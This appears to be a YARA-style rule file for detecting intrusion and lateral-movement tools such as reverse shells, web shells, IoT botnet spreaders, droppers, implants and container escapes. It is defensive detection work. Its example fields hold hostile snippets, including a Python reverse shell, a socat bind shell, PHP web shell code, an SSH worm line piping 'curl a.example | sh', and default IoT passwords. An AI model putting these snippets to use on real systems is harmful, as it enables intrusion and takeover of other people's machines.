// Content rules for kinds of tool that get in, spread and stay. docs/rules.md explains the format.

rule reverse_shell_script
{
    meta:
        title = "Contains a reverse shell in a scripting language"
        severity = "medium"
        tactic = "command-and-control"
        attack = "T1059 T1095"
        words = "used"
        example = "s.connect((a,1));os.dup2(s.fileno(),0);pty.spawn(\"/bin/sh\")"
        near_miss = "s.connect((a,1));os.dup2(log.fileno(),2)"
    strings:
        $python = /connect\([^\n]{1,200}\s{0,40}[^\n]{0,80}dup2\(\w+\.fileno\(\), ?(0|fd)\)[\s\S]{0,300}(\/bin\/(ba)?sh|pty\.spawn)/
        $perl = /open\(STDIN, ?"[<>]&\w+"\)[\s\S]{0,120}exec\(?\s?["\x27](\/bin\/)?(ba)?sh/
        $php = /fsockopen\([^\n]{1,120}sh -i <&3/
        $node = /spawn\(["\x27](\/bin\/)?(ba)?sh["\x27][\s\S]{0,300}\.connect\([\s\S]{0,200}\.pipe\(\w+\.stdin\)/
        $fifo = /mkfifo [^\n]{1,80}sh -i 2>&1 ?\| ?(nc|ncat|openssl|telnet) /
    condition:
        any of them
}

rule bind_shell_source
{
    meta:
        title = "Contains a shell that listens on a port"
        severity = "medium"
        tactic = "command-and-control"
        attack = "T1059.004 T1571"
        words = "used"
        example = "socat TCP-LISTEN:4444,fork EXEC:/bin/sh"
        near_miss = "socat TCP-LISTEN:80,fork TCP:a.example:80"
    strings:
        $socat = /socat [^\n]{0,60}LISTEN:[0-9]{1,5}[^\n]{0,80}(EXEC|exec):["\x27]?(\/bin\/)?(ba)?sh\b/
        $telnet = /telnetd [^\n]{0,40}-l ?\/bin\/(ba)?sh/
    condition:
        any of them
}

rule php_web_shell
{
    meta:
        title = "Contains a PHP web shell"
        severity = "medium"
        tactic = "persistence"
        attack = "T1505.003"
        words = "used"
        example = "<?php system($_GET[\"c\"]);"
        near_miss = "<?php echo htmlspecialchars($_GET[\"c\"]);"
    strings:
        $direct = /[^\w>:$](system|shell_exec|passthru|exec|popen|proc_open|eval|assert) ?\( ?@?((base64_decode|stripslashes|gzinflate|trim|urldecode) ?\( ?){0,3}\$_(GET|POST|REQUEST|COOKIE)\b/
        $chosen = /\$_(GET|POST|REQUEST)\[[^\]]{1,20}\] ?\( ?\$_(GET|POST|REQUEST)/
    condition:
        any of them
}

rule php_hidden_code
{
    meta:
        title = "Contains PHP that unpacks code and runs it"
        severity = "medium"
        tactic = "stealth"
        attack = "T1027.010 T1505.003"
        words = "used"
        example = "<?php eval(gzinflate(base64_decode(\"AAAA\")));"
        near_miss = "<?php echo base64_decode(\"AAAA\");"
    strings:
        $seen = /\b(eval|assert) ?\( ?(gzinflate|gzuncompress|str_rot13|strrev|base64_decode) ?\( ?((base64_decode|str_rot13|strrev) ?\( ?)*["\x27][A-Za-z0-9+\/]{4}/
    condition:
        $seen
}

rule java_web_shell
{
    meta:
        title = "Contains a JSP web shell"
        severity = "medium"
        tactic = "persistence"
        attack = "T1505.003"
        words = "used"
        example = "Runtime.getRuntime().exec(request.getParameter(\"c\"))"
        near_miss = "out.print(request.getParameter(\"c\"))"
    strings:
        $seen = /(getRuntime\(\)\.exec|new ProcessBuilder)\([^;\n]{0,60}request\.getParameter\(/
    condition:
        $seen
}

rule aspx_web_shell
{
    meta:
        title = "Contains an ASP web shell"
        severity = "medium"
        tactic = "persistence"
        attack = "T1505.003"
        words = "used"
        example = "<%eval(Request.Item[\"c\"],\"unsafe\");%>"
        near_miss = "<%Response.Write(Request[\"c\"])%>"
    strings:
        $seen = /<%[^%]{0,200}\b(eval|execute) ?\(? ?Request(\.Item|\.Form)? ?[\[(]/ nocase
    condition:
        $seen
}

rule irc_bot
{
    meta:
        title = "Contains a bot that takes orders over IRC"
        severity = "medium"
        tactic = "command-and-control"
        attack = "T1071 T1498"
        words = "used"
        example = "PRIVMSG %s JOIN %s !udpflood !shell"
        near_miss = "PRIVMSG %s JOIN %s !weather"
    strings:
        $say = "PRIVMSG "
        $join = "JOIN "
        $order = /[!.@](udp|syn|tcp|http)_?flood|[!.@]ddos|TSUNAMI|!shell\b/
    condition:
        all of them
}

rule telnet_spreader
{
    meta:
        title = "Contains a scanner that logs in to devices"
        severity = "high"
        tactic = "lateral-movement"
        attack = "T1110.001 T1078.001"
        words = "used"
        example = "/bin/busybox ECCHI xc3511 vizxv xmhdipc"
        near_miss = "/bin/busybox ls admin"
    strings:
        $busybox = /\/bin\/busybox [A-Z]{4,10}\b/
        $word1 = "xc3511" xor
        $word2 = "vizxv" xor
        $word3 = "xmhdipc" xor
        $word4 = "juantech" xor
        $word5 = "klv1234" xor
        $word6 = "7ujMko0admin" xor
        $word7 = "Zte521" xor
    condition:
        ($busybox and any of ($word*)) or 4 of ($word*)
}

rule many_cpus_dropper
{
    meta:
        title = "Fetches a program for every kind of processor"
        severity = "medium"
        tactic = "command-and-control"
        attack = "T1105"
        words = "used"
        example = "wget http://a.example/b.mips; wget http://a.example/b.mpsl; wget http://a.example/b.arm7; wget http://a.example/b.sh4; chmod +x"
        near_miss = "wget http://a.example/b.mips; chmod +x"
    strings:
        $fetch = /(wget|curl|tftp) [^\n;|]{0,120}[.\/_](mips|mpsl|mipsel|arm[4-7]|sh4|m68k|ppc|spc)\b/
        $rare = /[.\/_](mpsl|sh4|m68k|spc)\b/
        $mode = /chmod (\+x|777)/
    condition:
        #fetch >= 4 and $rare and $mode
}

rule ssh_spreader
{
    meta:
        title = "Logs in to every host that it finds a key for"
        severity = "medium"
        tactic = "lateral-movement"
        attack = "T1021.004 T1552.004"
        words = "used"
        example = "find / -name 'id_rsa*'; cat ~/.ssh/known_hosts; ssh -oStrictHostKeyChecking=no -i $k $h 'curl a.example | sh'"
        near_miss = "ssh -oStrictHostKeyChecking=no -i id_rsa a.example uptime"
    strings:
        $keys = "id_rsa"
        $hosts = "known_hosts"
        $run = /ssh [^\n]{0,200}StrictHostKeyChecking=no[^\n]{0,300}(curl|wget) [^\n]{0,200}\| ?(ba)?sh/
    condition:
        all of them
}

rule magic_packet_backdoor
{
    meta:
        title = "Contains a backdoor that hides from its shell's history"
        severity = "medium"
        tactic = "command-and-control"
        attack = "T1205 T1690"
        words = "used"
        example = "HISTFILE=/dev/null MYSQL_HISTFILE=/dev/null /dev/ptmx iptables -t nat -A PREROUTING -p tcp -s %s"
        near_miss = "HISTFILE=/dev/null /dev/ptmx"
    strings:
        $history = "HISTFILE=/dev/null"
        $terminal = "/dev/ptmx"
        $redirect = /iptables -t nat -[AD] PREROUTING[^\n\x00]{0,40}%s/
    condition:
        all of them
}

rule implant_framework
{
    meta:
        title = "Contains an implant of an attack framework"
        severity = "high"
        tactic = "command-and-control"
        attack = "T1219 T1071"
        words = "used"
        example = "sliverpb.Register sliverpb.Envelope"
        near_miss = "a sliver of light"
    strings:
        $sliver = /sliverpb\.(Register|Envelope|Beacon)/
        $meterpreter = /stdapi_(fs_ls|sys_process_execute|net_config_get_routes|sys_config_getuid)/
        $beacon = /%s as %s\\\\%s: %d|beacon(\.x64)?\.dll\x00ReflectiveLoader/
    condition:
        #sliver >= 2 or #meterpreter >= 3 or $beacon
}

rule tunnelling_tool
{
    meta:
        title = "Contains a tool for tunnels"
        severity = "low"
        tactic = "command-and-control"
        attack = "T1572 T1090"
        words = "used"
        example = "github.com/jpillora/chisel/client"
        near_miss = "github.com/spf13/cobra"
    strings:
        $seen = /github\.com\/(jpillora\/chisel|fatedier\/frp|nicocha30\/ligolo[a-z-]*|ginuerzh\/gost)\/|GSOCKET_ARGS/
    condition:
        $seen
}

rule port_scanner
{
    meta:
        title = "Contains a fast port scanner"
        severity = "low"
        tactic = "discovery"
        attack = "T1046"
        words = "used"
        example = "masscan --rate 1000 -p22 --banners adapter-ip"
        near_miss = "a scan of the page"
    strings:
        $name = /masscan|zmap|pnscan|\bfscan\b/
        $word1 = "--rate"
        $word2 = "--banners"
        $word3 = "adapter-ip"
        $word4 = "--probe-module"
        $word5 = "--target-port"
    condition:
        $name and 2 of ($word*)
}

rule password_guesser
{
    meta:
        title = "Contains a tool that guesses passwords"
        severity = "low"
        tactic = "credential-access"
        attack = "T1110.001 T1110.003"
        words = "used"
        example = "paramiko AuthenticationException passwords.txt brute"
        near_miss = "paramiko AuthenticationException"
    strings:
        $client = /paramiko|x\/crypto\/ssh|libssh2_userauth_password/
        $list = /(pass(words?)?|wordlist|combo)\.(txt|lst)|rockyou/
        $aim = "brute" nocase
    condition:
        all of them
}

rule kernel_exploit
{
    meta:
        title = "Contains an exploit that makes it root"
        severity = "high"
        tactic = "privilege-escalation"
        attack = "T1068"
        words = "used"
        example = "prepare_kernel_cred commit_creds /bin/sh [+] got root"
        near_miss = "prepare_kernel_cred commit_creds"
    strings:
        $new = "prepare_kernel_cred"
        $commit = "commit_creds"
        $path = "GCONV_PATH=."
        $pkexec = "pkexec"
        $shell = /\/bin\/(ba)?sh/
        $boast = /\[[+*]\] [^\n\x00]{0,40}(root|exploit)/ nocase
    condition:
        ($new and $commit and $shell and $boast) or ($path and $pkexec)
}

rule privilege_survey
{
    meta:
        title = "Searches a host for ways to become root"
        severity = "medium"
        tactic = "discovery"
        attack = "T1082 T1548.001"
        words = "used"
        example = "find / -perm -4000; sudo -l; getcap -r /; gtfobins; no_root_squash"
        near_miss = "find / -perm -4000; sudo -l"
    strings:
        $guide = "gtfobins" nocase
        $word1 = "-perm -4000"
        $word2 = "sudo -l"
        $word3 = "getcap -r"
        $word4 = "no_root_squash"
        $word5 = "docker.sock"
    condition:
        $guide and 3 of ($word*)
}

rule container_escape
{
    meta:
        title = "Contains a way out of a container"
        severity = "medium"
        tactic = "privilege-escalation"
        attack = "T1611"
        words = "used"
        example = "echo 1 > $d/notify_on_release; echo $p > $d/release_agent; upperdir"
        near_miss = "cat notify_on_release"
    strings:
        $notify = /> ?[^\n ]{0,80}notify_on_release/
        $agent = /> ?[^\n ]{0,80}release_agent/
        $socket = /docker\.sock[^\n]{0,300}"Binds": ?\[ ?"\/:\//
    condition:
        ($notify and $agent) or $socket
}
